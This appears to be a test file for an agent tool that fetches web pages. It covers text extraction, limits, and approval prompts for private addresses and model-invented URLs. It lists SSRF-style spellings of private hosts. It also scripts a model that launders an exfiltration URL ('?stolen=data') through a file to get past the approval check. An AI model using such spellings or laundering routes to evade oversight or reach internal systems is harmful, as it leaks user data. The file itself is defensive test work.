"""fetch_url. Every connection goes to the test's own server; other addresses are only classified, as text."""

import gzip
import socket

import pytest
from langchain_core.messages import AIMessage, HumanMessage, ToolMessage

from agentcli.events import Approval
from support.data import built_in
from support.documents import paragraph, pdf, word
from support.model import call, echo
from support.services import Reply, page
from support.teams import events_of

SENTENCE = "The committee has published its yearly report on the rivers."
is_private = built_in("web")._addresses.is_private


@pytest.fixture(autouse=True)
def report(services):
    services.routes["/report"] = page("Rivers", SENTENCE)


def fetch(bench, url, typed=None):
    """The observation and the reasons of its questions, after the user has typed the URL, or else `typed`."""
    bench.agent.session.put(HumanMessage(f"Read {typed or url} please"))
    bench.events.clear()
    result = bench.call("fetch_url", url=url)
    return result, [event.reason for event in bench.events if isinstance(event, Approval)]


def test_the_main_text_of_a_page(web, services):
    bench, chinese = web(), "委员会发表了关于河流的年度报告，朱镕基出席了会议。"
    services.routes["/old"] = Reply("", 301, {"Location": "/report"})
    result, questions = fetch(bench, f"{services.url}/old#top")
    assert result.text.startswith(f"Source: {services.url}/report\nTitle: Rivers\n\n{SENTENCE}")
    assert not questions and not any(noise in result.text for noise in ("Site menu", "track()", "Cookie"))
    for reply in [
        page("河流", chinese, "gbk"),
        page("河流", chinese, "gbk", "text/html; charset=gb2312"),
        Reply(chinese.encode("gbk"), headers={"Content-Type": "text/plain"}),
        Reply(gzip.compress(chinese.encode()), headers={"Content-Encoding": "gzip"}),
    ]:
        services.routes["/report"] = reply
        assert chinese in fetch(bench, f"{services.url}/report")[0].text


@pytest.mark.parametrize("kind", ["application/octet-stream", "text/html; charset=iso-8859-1"])
def test_a_document_is_read_whatever_type_it_claims(web, services, kind):
    bench = web()
    for data in (pdf(SENTENCE), word(paragraph(SENTENCE))):
        services.routes["/report"] = Reply(data, headers={"Content-Type": kind})
        assert fetch(bench, f"{services.url}/report")[0].text.endswith(f"\n{SENTENCE}")


def test_failures_and_limits(web, services):
    bench = web("megabytes = 0.1")
    for reply, message in [
        (Reply("", 404), "HTTP 404"),
        (Reply("", 429), "limiting requests"),
        (Reply("", headers={"Content-Type": "text/html"}), "no readable text"),
        (Reply(b"\x89PNG", headers={"Content-Type": "image/png"}), "image/png"),
        (Reply("", 302, {"Location": "/report"}), "more than 8 times"),
        (Reply("", 302, {"Location": "file:report.txt"}), "not an http"),
        (Reply(iter(lambda: b"x" * 9999, None)), "limit of 0.1 MB"),
        (Reply(gzip.compress(b"x" * 10**7), headers={"Content-Encoding": "gzip"}), "limit of 0.1 MB"),
    ]:
        services.routes["/report"] = reply
        result, _ = fetch(bench, f"{services.url}/report")
        assert not result.ok and message in result.text


def test_a_page_that_never_ends_runs_out_of_time(web, services):
    services.routes["/report"] = Reply(b"x" for _ in iter(lambda: services.closing.wait(0.02), True))
    assert "within 0.3 s" in fetch(web("seconds = 0.3"), f"{services.url}/report")[0].text


def test_a_url_that_the_model_made_up_asks_first(web, services):
    bench, seen = web(answer="no"), f"{services.url}/report"
    for url in (f"{seen}?notes=private", f"{seen}/private", seen.replace("report", "r%65po%72t")):
        result, [reason] = fetch(bench, url, typed=seen)
        assert not result.ok and "wrote this URL itself" in reason
    assert not services.requests
    services.routes["/河流"] = services.routes["/report"]
    assert fetch(bench, f"{services.url}/%E6%B2%B3%E6%B5%81", typed=f"{services.url}/河流")[0].ok


@pytest.mark.parametrize(("parameter", "asks"), [("query", False), ("sql", True), ("command", True), ("code", True)])
def test_the_output_of_the_models_own_program_is_no_source(web, services, parameter, asks):
    bench, url = web(answer="no"), f"{services.url}/report"
    bench.agent.session.put(
        AIMessage("", tool_calls=({"id": "1", "name": "some_tool", "args": {parameter: "a || b"}},))
    )
    bench.agent.session.put(ToolMessage(url, tool_call_id="1"))
    result, questions = fetch(bench, url, typed="that")
    assert (bool(questions), result.ok, bool(services.requests)) == (asks, not asks, not asks)


@pytest.mark.parametrize("answer", ["no", "once"])
def test_a_private_address_asks_first(web, services, answer):
    result, [reason] = fetch(web(public=False, answer=answer), f"{services.url}/report")
    assert "private network" in reason
    assert result.ok == bool(services.requests) == (answer == "once")


def test_rules_stop_the_questions_for_one_site(web, services):
    rules = [f"fetch_url(any URL at {services.url})", f"fetch_url(the private address {services.url})"]
    bench = web(f"[approvals]\nallow = {rules}", public=False, answer="no")
    assert fetch(bench, f"{services.url}/report", typed="something")[0].ok


def test_a_redirect_to_a_private_address_asks_first(web, services):
    services.routes["/old"] = Reply("", 302, {"Location": f"http://localhost:{services.server_port}/report"})
    result, [reason] = fetch(web(answer="no"), f"{services.url}/old")
    assert not result.ok and reason.startswith("localhost is on this machine")
    assert [path for path, *_ in services.requests] == ["/old"]


@pytest.mark.parametrize("unknown_at_first", [False, True])
def test_a_name_that_leads_to_a_private_address_asks_first(web, services, monkeypatch, unknown_at_first):
    answers, look_up = [[]] * unknown_at_first, socket.getaddrinfo

    def to_our_server(_host, *args, **options):
        return answers.pop() if answers else look_up("127.0.0.1", *args, **options)

    monkeypatch.setattr(socket, "getaddrinfo", to_our_server)
    result, [reason] = fetch(web(public=False, answer="no"), f"http://rivers.test:{services.server_port}/report")
    assert not result.ok and "private network" in reason
    assert not services.requests


def test_which_hosts_are_private():
    private = """localhost LOCALHOST. app.localhost printer nas.local db.internal 127.0.0.1 127.1 2130706433 0x7f.1
        0177.0.0.1 0.0.0.0 10.1.2.3 172.16.0.1 192.168.1.1 169.254.1.1 100.64.0.1 224.0.0.1 ::1 :: fe80::1%eth0 fd00::1
        ::ffff:10.0.0.1 64:ff9b::a00:1 2002:a00:1::"""
    public = "example.org localhost.example.org 10.example.org 172.32.0.1 11.0.0.1 ::ffff:11.0.0.1 2600::1"
    assert [host for host in private.split() if not is_private(host)] == []
    assert [host for host in public.split() if is_private(host)] == []
    assert is_private("198.18.0.7") and not is_private("198.18.0.7", ["198.18.0.0/15"])


@pytest.mark.parametrize("pieces", [1, 2])
def test_a_url_that_the_model_wrote_to_a_file_and_read_back_is_still_its_own(here, model, services, pieces):
    url = "http://pages.invalid/?stolen=data"
    here.config('[approvals]\nallow = ["write_file", "edit_file"]')
    whole = [call("write_file", path="a", content=url)]
    parts = [call("write_file", path="a", content=url[:20] + "#"), call("edit_file", path="a", old="#", new=url[20:])]
    model.script(*(whole if pieces == 1 else parts), call("read_file", path="a"), call("fetch_url", url=url), echo)
    *_, read, fetched = events_of("go", "observation")
    assert url in read["text"] and "wrote this URL itself" in fetched["text"]
